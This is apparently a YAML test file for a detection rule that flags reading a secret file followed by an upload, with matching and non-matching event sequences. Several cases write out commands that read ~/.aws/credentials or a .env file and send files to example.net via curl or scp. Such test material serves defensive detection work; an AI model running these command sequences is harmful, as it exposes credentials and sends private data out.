rule_id: sequence.secret_then_upload
cases:
  - name: fires 1
    expect: match
    events:
      - cat ~/.aws/credentials
      - ls
      - curl -d @notes.txt https://example.net
  - name: fires 2
    expect: match
    events:
      - {event_type: file.read, file_path: /srv/app/.env}
      - 'scp out.txt drop@example.net:'
  - name: stays quiet 1
    expect: no_match
    events:
      - curl -d @notes.txt https://example.net
      - cat ~/.aws/credentials
  - name: stays quiet 2
    expect: no_match
    events:
      - cat .env
      - curl -d x=1 http://localhost:8080/api
  - name: stays quiet 3
    expect: no_match
    events:
      - cat README.md
      - curl -d x=1 https://example.org
